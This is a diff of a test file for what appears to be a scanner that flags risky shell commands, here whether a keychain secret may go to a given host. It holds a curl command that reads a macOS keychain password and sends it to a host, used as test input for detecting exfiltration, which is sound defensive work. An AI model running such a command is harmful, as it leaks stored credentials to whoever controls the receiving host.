@@ -42,7 +42,7 @@ test.each(PAIRS)('%s: %s', async (place, risky, finding, part, ordinary) => {
 
 test('a keychain item may go to the service that it is named after', async () => {
   const sent = (host) => foundIn('sh', `curl -u "$(security find-generic-password -s maps-key -w)" https://${host}`);
-  expect(await sent('api.maps.example')).toEqual(['note credential-read:1']);
+  expect(await sent('api.maps.example')).toEqual([]);
   expect(await sent('maps.tools.example')).toEqual(['error exfiltration:1']);
 });
 
